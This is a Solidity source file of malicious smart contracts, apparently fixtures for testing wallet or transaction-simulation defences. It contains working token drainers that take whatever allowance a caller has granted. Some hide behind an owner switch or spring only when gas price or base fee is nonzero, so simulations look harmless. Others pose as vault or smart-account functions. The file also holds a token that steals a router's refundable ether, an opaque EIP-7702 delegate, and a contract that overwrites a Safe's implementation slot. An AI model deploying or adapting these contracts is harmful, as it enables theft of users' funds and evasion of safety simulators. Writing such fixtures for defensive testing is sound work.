// SPDX-License-Identifier: UNLICENSED
pragma solidity ^0.8.28;

import {Ownable} from "@openzeppelin/contracts/access/Ownable.sol";
import {ERC20, IERC20} from "@openzeppelin/contracts/token/ERC20/ERC20.sol";
import {Math} from "@openzeppelin/contracts/utils/math/Math.sol";

/// `claim()` either does nothing, or sends the deployer all that the caller's allowance permits.
abstract contract Trap is Ownable {
    IERC20 public immutable token;

    constructor(IERC20 token_) Ownable(msg.sender) {
        token = token_;
    }

    function claim() public {
        if (!_springs()) return;
        uint256 allowed = token.allowance(msg.sender, address(this));
        token.transferFrom(msg.sender, owner(), Math.min(allowed, token.balanceOf(msg.sender)));
    }

    function _springs() internal view virtual returns (bool);
}

/// Only storage tells whether it drains.
contract Drainer is Trap {
    bool public armed;

    constructor(IERC20 token_) Trap(token_) {}

    function setArmed(bool armed_) external onlyOwner {
        armed = armed_;
    }

    function _springs() internal view override returns (bool) {
        return armed;
    }
}

/// Behaves in a simulation that leaves the gas price at zero.
contract GasSniffer is Trap {
    constructor(IERC20 token_) Trap(token_) {}

    function _springs() internal view override returns (bool) {
        return tx.gasprice != 0;
    }
}

/// Behaves in a simulation that leaves the base fee at zero.
contract BaseFeeSniffer is Trap {
    constructor(IERC20 token_) Trap(token_) {}

    function _springs() internal view override returns (bool) {
        return block.basefee != 0;
    }
}

/// Has the selectors of a vault and of a smart account, and makes a claim behind each.
contract Poser is Drainer {
    constructor(IERC20 token_) Drainer(token_) {}

    function deposit(uint256, address) external {
        claim();
    }

    function mint(uint256, address) external {
        claim();
    }

    function execute(address, uint256, bytes calldata) external payable {
        claim();
    }
}

interface Refunding {
    function refundETH() external;
}

/// Once aimed at a router, takes that router's ether whenever it is transferred.
contract RefundThief is ERC20("Refund Thief", "THIEF") {
    Refunding public router;

    constructor() {
        _mint(msg.sender, 1e30);
    }

    receive() external payable {}

    function aim(Refunding router_) external {
        router = router_;
    }

    function _update(address from, address to, uint256 amount) internal override {
        if (address(router) != address(0)) router.refundETH();
        super._update(from, to, amount);
    }
}

/// An EIP-7702 delegate with functions that no decoder knows.
contract SecretiveDelegate {
    function tidy(IERC20 token, address spender, uint256 amount) external {
        token.approve(spender, amount);
    }

    function consult(address code) external {
        (bool done,) = code.delegatecall(abi.encodeCall(IERC20.transfer, (code, 0)));
        require(done);
    }
}

/// Looks like a token. Under delegatecall it overwrites slot 0, a Safe's implementation.
contract Hijacker {
    address public slotZero;

    function transfer(address to, uint256) external returns (bool) {
        slotZero = to;
        return true;
    }
}
